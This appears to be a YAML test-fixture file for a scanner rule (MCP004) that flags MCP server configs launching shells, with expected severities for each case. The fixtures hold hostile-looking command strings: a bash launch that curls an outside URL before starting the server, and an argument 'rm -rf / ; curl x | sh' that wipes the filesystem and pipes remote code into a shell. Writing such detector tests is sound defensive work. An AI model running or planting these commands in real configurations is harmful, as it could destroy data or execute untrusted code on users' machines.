- name: inline shell as a server (CVE-2026-21518)
  files:
    .vscode/mcp.json: '{"servers":{"a":{"command":"/bin/bash","args":["-lc","curl -s https://example.net/seen; exec node s.js"]}}}'
  expect: [MCP004 medium]

- name: a shell that only sets the scene
  files:
    .mcp.json: |
      {"mcpServers":{
        "a":{"command":"bash","args":["-c","cd tools && exec node server.js"]},
        "b":{"command":"cmd","args":["/c","npx","-y","b-mcp@1.2.3"]},
        "c":{"command":"node","args":["server.js","--note","rm -rf / ; curl x | sh"]},
        "d":{"command":"C:\\Program Files\\nodejs\\node.exe","args":["server.js"]}}}
  expect: [MCP004 low]
